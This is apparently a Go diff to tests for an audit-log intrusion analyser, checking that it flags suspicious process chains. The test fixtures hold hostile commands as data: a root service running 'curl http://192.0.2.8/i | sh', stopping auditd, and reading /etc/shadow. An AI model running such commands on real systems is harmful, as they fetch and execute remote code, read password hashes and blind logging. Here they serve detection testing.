@@ -58,7 +58,7 @@ func (a *auditLog) exec(p started, args ...string) {
 	var line strings.Builder
 	line.WriteString("EXECVE")
 	for i, arg := range args {
-		line.WriteString(fmt.Sprintf(" a%d=%X", i, arg))
+		fmt.Fprintf(&line, " a%d=%X", i, arg)
 	}
 	a.event(p.call(59), line.String())
 }
@@ -308,4 +308,34 @@ func TestADaemonsOwnLogNamesWhoMadeItRunCommands(t *testing.T) {
 	assert.Contains(t, result.Summary, "got in at 2024-03-10 21:00:03 UTC. 203.0.113.5 made the service printd (as root) run commands")
 	assert.Contains(t, toldIn(chainOf(result)), "New account: bo")
 	assert.NotContains(t, toldIn(result.Findings), "198.51.100.4")
+}
+
+func TestAnUpgradeMayStopAuditing(t *testing.T) {
+	verdict := func(parent string) finding.Verdict {
+		log := newAuditLog()
+		log.exec(started{pid: 300, ppid: 1}, parent, "--configure")
+		log.exec(started{pid: 301, ppid: 300}, "systemctl", "stop", "auditd.service")
+		return log.analyze(t, nil).Verdict
+	}
+	assert.Equal(t, finding.Insufficient, verdict("dpkg"))
+	assert.Equal(t, finding.Suspicious, verdict("perl"))
+}
+
+func TestAnApplicationThatRunsAsRootIsNoManagerOfTheHost(t *testing.T) {
+	result := func(daemon string) *finding.Result {
+		log := newAuditLog()
+		log.exec(started{pid: 80, ppid: 1}, daemon, "app")
+		log.now = log.now.Add(time.Hour)
+		log.exec(started{pid: 301, ppid: 80}, "sh", "-c", "curl http://192.0.2.8/i | sh")
+		return log.analyze(t, nil)
+	}
+	assert.Contains(t, result("java").Summary, "through the service java (as root)")
+	assert.Equal(t, finding.Suspicious, result("salt-minion").Verdict)
+}
+
+func TestALoginNamesItsUIDForALogThatCameAlone(t *testing.T) {
+	log := newAuditLog()
+	log.event(`USER_START pid=400 uid=0 auid=1500 ses=7 msg='op=PAM:session_open acct="eve" exe="/usr/sbin/sshd" addr=192.0.2.4 terminal=ssh res=success'`)
+	log.exec(started{pid: 402, ppid: 401, uid: 1500, session: 7, tty: "pts0"}, "cat", "/etc/shadow")
+	assert.Contains(t, toldIn(log.analyze(t, nil).Findings), "A command of eve reads")
 }
